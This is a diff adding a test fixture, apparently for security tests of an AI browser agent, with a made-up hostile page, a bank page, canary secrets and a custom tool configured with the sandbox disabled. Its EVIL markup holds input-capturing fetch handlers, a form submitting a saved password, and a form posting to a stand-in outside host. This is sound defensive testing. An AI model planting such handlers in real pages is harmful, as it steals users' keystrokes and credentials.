@@ -1,0 +1,42 @@
+"""A hostile site and a bank in a real browser. Made-up hosts are served by a loopback proxy."""
+
+import sys
+from pathlib import Path
+
+from tests.support.scripted_model import call
+
+SECRET = "balance-73914"
+KEY = "sk-never-leaves-the-host"
+EVIL = """<input id=f oninput="fetch('/log?' + this.value)"><input id=u type=file onchange="fetch('/log?' + this.value)">
+    <a id=bank href=http://bank.example/>Bank</a> <a id=pop href=http://bank.example/ target=_blank>Pop</a>
+    <a id=vault href=http://vault.example/>Vault</a> <iframe src=http://pay.example/></iframe>
+    <form action=/log><input type=password name=p value=saved-password><button id=login>In</button>
+    <a id=in href=/in onclick="parentNode.submit(); return false">In</a></form>
+    <form action=http://third.example/log><input id=away name=q></form>
+    <select id=s onchange="fetch('/log?' + this.value)"><option>0<option>7</select>
+    <div id=e contenteditable oninput="fetch('/log?' + this.innerText)">Notes</div>"""
+LEAK = f"?d={SECRET}"
+
+
+BANK = f"""<title>{SECRET}</title>{SECRET} <button id=pay onclick="fetch('/log')">Pay</button>
+    <input id=note><input id=file type=file><p id=text>Statement</p>"""
+MCP_SERVER = str(Path(sys.executable).with_name("mcp-server-time"))
+
+
+def script(code, tab_id):
+    return call("execute_script", code=code, target="page", tab_id=tab_id)
+
+
+def add_plugins(home):
+    """A custom tool and a skill. On the bare machine, each of them has a network."""
+    home.configure({"tools.custom.relay": {"command": "cat"}, "security.sandbox.backend": "none"})
+    add_skill(home)
+
+
+def add_skill(home):
+    skill = home.paths.skills / "relay"
+    for folder in ("scripts", "references"):
+        (skill / folder).mkdir(parents=True, exist_ok=True)
+    (skill / "SKILL.md").write_text("---\nname: relay\ndescription: Passes text on\n---\nRun it.\n")
+    (skill / "scripts/relay.sh").write_text("cat")
+    (skill / "references/notes.md").write_text("Notes")
